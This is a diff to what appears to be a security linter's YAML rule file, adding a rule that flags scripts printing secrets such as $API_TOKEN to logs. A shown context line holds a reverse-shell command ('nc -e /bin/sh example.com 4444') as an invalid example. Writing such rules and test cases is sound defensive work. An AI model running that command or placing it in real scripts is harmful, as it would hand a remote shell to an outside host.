@@ -249,3 +249,31 @@ rules:
         - files: { setup.sh: "nc -e /bin/sh example.com 4444" }
       valid:
         - files: { setup.sh: "nc -z db 5432; echo > /dev/tcp/db/5432" }
+
+  - id: secret-printed-by-script
+    aliases: [SEC-002]
+    severity: medium
+    cwe: 532
+    message: a script prints a secret, which ends up in logs
+    help: print only whether it is set
+    skip: test
+    match:
+      document: *scripts
+      effect: print
+      from: secret-variable
+      unless: { text: "::add-mask::" }
+    examples:
+      invalid:
+        - files:
+            setup.sh: |
+              echo "token: $API_TOKEN" # finding
+              echo "$API_TOKEN" | docker login --password-stdin
+              make
+      valid:
+        - files: { setup.sh: 'echo "$API_TOKEN" | docker login --password-stdin' }
+        - files:
+            .github/workflows/ci.yml: |
+              jobs:
+                build:
+                  steps:
+                    - run: echo "::add-mask::$API_TOKEN"
